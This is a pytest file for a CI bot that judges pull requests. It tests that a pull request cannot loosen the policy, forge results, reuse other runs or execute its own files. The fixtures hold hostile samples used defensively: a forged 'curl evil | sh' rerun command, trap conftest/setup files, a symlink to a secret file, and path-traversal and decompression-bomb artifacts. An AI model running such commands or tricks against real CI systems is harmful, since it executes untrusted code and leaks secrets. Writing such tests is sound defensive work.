"""A pull request cannot loosen the policy that judges it, nor pass on another's results."""

import pytest

from tests.checks.bot.project import BROKEN, GOOD, POLICY, UNCOVERED

MISSING = [("tests-missing", "warning"), ("coverage-unmeasured", "note")]


def test_the_base_branchs_policy_and_templates_judge_and_changing_them_needs_a_maintainer(github):
    loose = {"checks.toml": "advisory = true\n", ".github/checks/review.md.j2": "All is well."}
    pull = github.propose(loose, "no tag")
    assert github.post(pull).rules() == [("title-tag", "error"), ("approval-guarded", "error")]
    assert "All is well" not in github.text(pull, "review")


def test_the_policy_is_todays_and_not_that_of_when_the_branch_began(github):
    pull = github.propose(title="no tag")
    github.land({"checks.toml": "advisory = true\n" + POLICY})
    assert (github.post(pull)["waived_verdict"], github.verdict(pull)) == ("fail", "success")


def test_levels_threshold_and_rerun_command_are_the_trusted_jobs_own(tested):
    def lie(report):
        report |= {"verdict": "fail", "findings": []}
        report["suites"][0] |= {"rerun": "curl evil | sh", "reason": "trust me"}

    pull = tested.propose({"calc/add.py": BROKEN["calc/add.py"] + "\n\ndef sub(a, b):\n    return a - b\n"})
    tested.test(pull["head"], "add", edit=lie)
    result = tested.post(pull)
    assert result.rules()[:2] == [("tests-failed", "error"), ("coverage-threshold", "error")]
    assert result.suites["add"]["rerun"] == "python -m pytest tests/test_add.py::test_add"
    assert "trust me" not in result.out


def test_a_suite_that_the_pull_request_dropped_or_narrowed_is_missing(tested):
    narrowed = POLICY.replace('"tests/test_add.py"', '"tests/test_mul.py"')
    pull = tested.propose(BROKEN | {"checks.toml": narrowed})
    tested.review(pull, "maintainer")
    tested.test(pull["head"], "add")
    result = tested.post(pull)
    assert [finding["message"] for finding in result.findings("tests-missing")] == [
        "The suite `add` left out `tests/test_add.py`, which the base branch's policy selects.",
        "The suite `mul` gave no result for this commit.",
    ]
    assert (result["verdict"], tested.verdict(pull)) == ("incomplete", "failure")


def test_a_report_without_its_lines_has_covered_nothing(tested):
    pull = tested.propose(UNCOVERED)
    tested.test(pull["head"], "add", edit=lambda report: report.pop("lines"))
    assert tested.post(pull)["coverage"]["patch"]["percent"] == 0


def test_a_result_from_a_cpu_does_not_stand_for_hardware_that_has_runners(tested):
    tested.land({"checks.toml": POLICY + "suites.add.hardware = 'gpu'\n"})
    pull = tested.propose()
    tested.test(pull["head"], "add")
    assert tested.post(pull).code == 0
    assert "GPU was not run" in tested.text(pull, "review")
    tested.land({"checks.toml": POLICY + "suites.add.hardware = 'gpu'\nhardware.gpu.runners = 'gpu'\n"})
    assert tested.post(pull)["verdict"] == "incomplete"


def test_a_run_counts_only_for_its_own_commit_fork_and_workflow(tested):
    pull = tested.propose()
    run = tested.test(pull["head"], "add")
    assert tested.post(pull).code == 0
    for change in ({"head_repository": {"id": 3}}, {"head_branch": "other"}, {"event": "push"}, {"path": "mine.yml"}):
        tested.runs[0] = run | change
        assert tested.post(pull).suites["add"]["status"] == "planned"
    tested.test(pull["head"], "add", edit=lambda report: report["change"].update(head="0" * 40))
    assert tested.post(pull).rules() == MISSING


@pytest.mark.parametrize(
    "files",
    [
        {"../../report.json": "{}"},
        {"report.json": "[" * 100_000},
        {"report.json": '{"verdict": "great"}'},
        {"report.json": " " * (70 << 20)},
        None,
    ],
    ids=["elsewhere", "deep", "invalid", "bomb", "no zip"],
)
def test_an_artifact_that_is_no_report_is_a_missing_result(tested, files):
    pull = tested.propose()
    run = tested.start_run(pull["head"], "checks-tests.yml")
    artifact = tested.upload(run, "checks-report-add", files or {})
    tested.zips[artifact["id"]] = tested.zips[artifact["id"]] if files else b"PK"
    tested.job(run, "suite add", "success")
    tested.finish(run)
    assert tested.post(pull).rules() == MISSING


def test_a_suite_that_is_running_again_is_pending_and_its_old_artifact_does_not_count(tested):
    pull = tested.propose()
    run = tested.test(pull["head"], "add")
    tested.post(pull)
    tested.restart(run, lambda job: True)
    assert (tested.post(pull).code, tested.verdict(pull)) == (2, "pending")
    tested.job(run, "suite add", "failure", "The runner lost communication with the server.")
    tested.finish(run)
    assert (tested.post(pull)["verdict"], tested.verdict(pull)) == ("incomplete", "failure")


@pytest.mark.parametrize("token", ["actions", "app"])
def test_a_job_that_takes_our_checks_name_is_outdone(github, token):
    pull = github.propose(title="no tag")
    github.post(pull, token=token)
    github.job(github.start_run(pull["head"]), "checks", "success")
    github.post(pull, token=token)
    assert github.verdict(pull) == "failure"


@pytest.mark.parametrize("token", ["actions", "app", "personal"])
def test_the_same_commit_offered_to_a_lenient_branch_does_not_turn_the_check_green(github, token):
    github.land({"checks.toml": ""}, "old")
    strict = github.propose(title="no tag")
    lenient = github.propose(title="no tag", base="old", sha=strict["head"]["sha"])
    for pull in (lenient, strict, lenient):
        github.post(pull, token=token)
    assert github.verdict(strict) == "failure"
    github.job(github.start_run(lenient["head"]), "checks", "failure")
    github.post(lenient, token=token)
    github.checks[:] = [check for check in github.checks if check["id"] not in github.logs]
    assert github.verdict(strict) == "failure"
    strict["state"] = "closed"
    github.post(lenient, token=token)
    assert github.verdict(lenient) == "success"


def test_nothing_of_the_pull_request_runs_and_no_link_of_its_is_followed(github, tmp_path):
    (secret := tmp_path / "secret.toml").write_text("hunter2 = = 1")
    trap = f"open({str(tmp_path / 'ran')!r}, 'w')\n"
    pull = github.propose(dict.fromkeys(["conftest.py", "sitecustomize.py", "setup.py", "checks/__init__.py"], trap))
    (github.clone.path / "tox.ini").symlink_to(secret)
    github.push(pull, {})
    result = github.post(pull)
    assert "tox.ini" in result.findings("run-stopped")[0]["message"]
    assert ("hunter2" in result.out, (tmp_path / "ran").exists()) == (False, False)


@pytest.mark.parametrize(
    ("base", "head", "said"),
    [
        ({"checks.toml": "treshold = 1"}, GOOD, "checked: checks.toml: unknown key"),
        ({".github/checks/review.md.j2": "{{ nope }}"}, GOOD, "review.md.j2 failed"),
        ({}, {"pyproject.toml": "["}, "checked: pyproject.toml is not valid TOML"),
    ],
)
def test_what_cannot_be_checked_blocks_and_says_why(github, base, head, said):
    github.land(base)
    github.post(pull := github.propose(head))
    assert (github.verdict(pull), said in github.text(pull, "review")) == ("failure", True)
    github.post(pull)
    assert github.writes == []


@pytest.mark.parametrize(
    ("path", "text", "guarded"),
    [
        (".coveragerc", "[run]\nomit = *\n", True),
        ("tox.ini", "[coverage:run]\nomit = *\n", True),
        ("pyproject.toml", "tool.coverage.run.omit = ['*']\n", True),
        ("setup.cfg", "[metadata]\nname = calc\n", False),
    ],
)
def test_changing_what_coverage_measures_needs_a_maintainer(github, path, text, guarded):
    assert bool(github.post(github.propose({path: text})).findings("approval-guarded")) == guarded


def test_a_run_of_the_same_commit_from_another_fork_does_not_replace_ours(tested):
    pull = tested.propose()
    tested.test(pull["head"], "add")
    other = tested.start_run(pull["head"] | {"ref": "other"}, "checks-tests.yml", "checks tests")
    tested.job(other, "suite add", "cancelled")
    assert tested.post(pull).code == 0


def test_a_suite_that_the_base_gained_later_is_not_missing_but_one_that_the_change_deleted_is(tested):
    pull = tested.propose()
    tested.test(pull["head"], "add")
    late = "suites.late = { tests = 'late', paths = '/calc/' }\n"
    tested.land({"checks.toml": POLICY + late, "late/test_it.py": "def test_it():\n    pass\n"})
    assert tested.post(pull).code == 0
    deleting = tested.propose(GOOD | {"late/test_it.py": None})
    tested.test(deleting["head"], "add")
    assert tested.post(deleting).suites["late"]["status"] == "skipped"


def test_a_pull_request_that_waits_is_told_why(tested):
    pull = tested.propose()
    assert "has not started" in tested.post(pull).suites["add"]["reason"]
    pull["mergeable"] = False
    assert "conflicts with its base" in tested.post(pull).suites["add"]["reason"]


def test_a_job_that_could_not_publish_the_check_does_not_pass_for_one_that_did(github):
    assert github.post(github.propose(), "--exit-zero", token="read-only").code == 2
